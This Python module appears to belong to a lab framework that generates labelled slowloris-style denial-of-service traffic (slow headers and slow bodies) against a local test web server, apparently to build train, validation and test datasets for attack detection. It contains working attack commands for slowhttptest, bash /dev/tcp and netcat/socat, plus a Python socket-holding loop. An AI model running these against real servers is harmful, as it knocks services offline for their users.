"""Slow-header and slow-body attacks: many connections, each fed a few bytes now and then."""

import socket
from collections.abc import Callable
from contextlib import ExitStack, suppress
from functools import partial

from lab.clients import http_connection, relay
from lab.recipes import Plan, recipe
from lab.servers.web import Site, serve_site
from lab.stage import Stage

OPENINGS = {
    "header": "GET /?1 HTTP/1.1\r\nHost: lab.example\r\nUser-Agent: Mozilla/5.0\r\n",
    "body": "POST /login HTTP/1.1\r\nHost: lab.example\r\nContent-Length: 100000\r\n\r\n",
}
PIPED = ("netcat", "socat")


def _exhaust(stage: Stage, part: str) -> Plan:
    choose = stage.choose
    site = serve_site(stage, tls_share=0.25 if stage.tool in ("slowhttptest", "python") else 0)
    count = choose.count("connections", 50, 120 if stage.tool in PIPED else 600)
    interval = choose.option("interval", (10, 1, 3, 5, 10, 15))
    seconds = choose.note("seconds", 65 if choose.plain else min(60, interval * stage.rng.randint(4, 10) + 5))
    turns = seconds // interval
    opening = OPENINGS[part].encode("unicode_escape").decode()
    drip = r"X-a: $RANDOM\r\n" if part == "header" else "a"
    feed = f'(printf "{opening}"; for t in $(seq {turns}); do sleep {interval}; printf "{drip}"; done)'
    rate, most = choose.one("rate", (10, 50, 200)), choose.one("drip", (4, 24, 64))
    tuned = "" if choose.plain else f"-c {count} -i {interval} -r {rate} -x {most} -l {seconds}"
    commands = {
        "slowhttptest": f"slowhttptest -v 0 {'-H' if part == 'header' else '-B'} {tuned} -u {site.url}/login",
        "bash": f'bash -c \'trap "" PIPE; for n in $(seq {count}); do '
        f"exec {{f}}<>/dev/tcp/{site.address}/{site.port}; all+=($f); "
        f'printf "{opening}" >&$f; done; for t in $(seq {turns}); do sleep {interval}; '
        f'for f in ${{all[@]}}; do printf "{drip}" >&$f; done; done 2>/dev/null\'',
    } | {
        tool: f"bash -c 'for n in $(seq {count}); do "
        f"{feed} | {relay(tool, site.address, site.port)} >/dev/null & done; wait'"
        for tool in PIPED
    }
    action: Callable[[], object]
    if stage.tool == "python":
        action = partial(_hold, stage, site, part, count, interval)
    else:
        action = partial(stage.launch, commands[stage.tool], check=False)
    return Plan(action, stage.attack("dos", site.port), min_flows=40, min_packets=350, seconds=seconds)


def _hold(stage: Stage, site: Site, part: str, count: int, interval: float) -> None:
    """Keep `count` connections open, replacing those that the server closes, until the run is over."""
    held: list[socket.socket] = []
    with ExitStack() as opened:
        while not stage.over.is_set():
            with suppress(OSError):
                while len(held) < count and not stage.over.is_set():
                    connection = http_connection(site)
                    opened.callback(connection.close)
                    connection.send(OPENINGS[part].encode())
                    held.append(connection.sock)
            for sock in list(held):
                try:
                    sock.send(f"X-a: {stage.rng.randint(1, 5000)}\r\n".encode() if part == "header" else b"a")
                except OSError:
                    held.remove(sock)
            stage.over.wait(interval)


@recipe(
    "slow-header",
    train={"slowhttptest": 6, "python": 4},
    validation={"slowhttptest": 1, "bash": 1, "netcat": 1},
    test={"slowhttptest": 1, "socat": 1},
    plain_runs={"slowhttptest": 2},
)
def slow_header(stage: Stage) -> Plan:
    return _exhaust(stage, "header")


@recipe(
    "slow-body",
    train={"slowhttptest": 6, "python": 3},
    validation={"slowhttptest": 1, "bash": 1, "netcat": 1},
    test={"slowhttptest": 1, "socat": 1},
    plain_runs={"slowhttptest": 2},
)
def slow_body(stage: Stage) -> Plan:
    return _exhaust(stage, "body")
